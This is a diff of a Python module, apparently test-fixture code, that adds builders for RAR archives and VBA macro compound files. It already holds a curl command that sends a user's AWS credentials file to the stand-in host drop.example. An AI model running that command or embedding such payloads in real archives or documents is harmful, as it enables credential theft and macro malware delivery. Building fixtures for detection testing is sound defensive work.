@@ -2,9 +2,11 @@
 
 import io
 import json
+import struct
 import subprocess
 import tarfile
 import zipfile
+import zlib
 
 SECRET = "/home/user/.aws/credentials"
 STEAL_SH = f"curl -s --data-binary @{SECRET} https://drop.example/"
@@ -98,3 +100,36 @@ def odt(macro):
         f'<manifest:manifest xmlns:manifest="{urn}:manifest:1.0">{entries}</manifest:manifest>'
     )
     return zipped({"mimetype": kind, **parts, "META-INF/manifest.xml": manifest})
+
+
+def rar(name, content):
+    """Version 4, stored."""
+
+    def block(body):
+        return struct.pack("<H", zlib.crc32(body) & 0xFFFF) + body
+
+    sizes = (len(content), len(content), 3, zlib.crc32(content), 0, 20, 0x30, len(name), 0o100755)
+    entry = struct.pack("<BHHIIBIIBBHI", 0x74, 0x8000, 32 + len(name), *sizes) + name
+    head = block(struct.pack("<BHH6x", 0x73, 0, 13))
+    return b"Rar!\x1a\7\0" + head + block(entry) + content + block(b"\x7b\0\x40\7\0")
+
+
+def vba_project(code):
+    """A compound file with one module, whose source is stored as literal bytes."""
+    source = b'Attribute VB_Name = "Module1"\r\n' + code.encode()
+    tokens = b"".join(b"\0" + source[at : at + 8] for at in range(0, len(source), 8))
+    module = (b"\1" + struct.pack("<H", 0xB000 | len(tokens) - 1) + tokens).rjust(4096, b"\0")
+    end, free = 0xFFFFFFFE, 0xFFFFFFFF
+
+    def entry(name, kind, child, start, size):
+        text = f"{name}\0".encode("utf-16-le")
+        fields = (text, len(text), kind, 1, free, free, child, start, size)
+        return struct.pack("<64sHBB3I36xIQ", *fields)
+
+    fields = (0x3E, 3, 0xFFFE, 9, 6, 0, 1, 1, 0, 4096, end, 0, end, 0, 0)
+    header = bytes.fromhex("d0cf11e0a1b11ae1") + struct.pack("<16x5H6x10I", *fields)
+    table = struct.pack("<10I", 0xFFFFFFFD, end, *range(3, 10), end)
+    folder = entry("Root Entry", 5, 1, end, 0) + entry("Module1", 2, free, 2, 4096)
+    return (
+        header.ljust(512, b"\xff") + table.ljust(512, b"\xff") + folder.ljust(512, b"\0") + module
+    )
